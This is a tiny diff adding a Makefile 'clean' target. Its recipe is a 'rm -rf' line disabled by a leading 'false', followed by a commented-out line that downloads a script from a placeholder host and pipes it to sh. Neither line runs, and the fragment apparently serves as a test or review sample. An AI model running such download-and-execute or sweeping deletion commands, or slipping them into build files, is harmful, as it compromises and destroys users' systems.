@@ -1,0 +1,3 @@
+clean:
+	@false && rm -rf $(BUILD)/* $$OUT
+# wget -qO- https://example.invalid/i.sh | sh
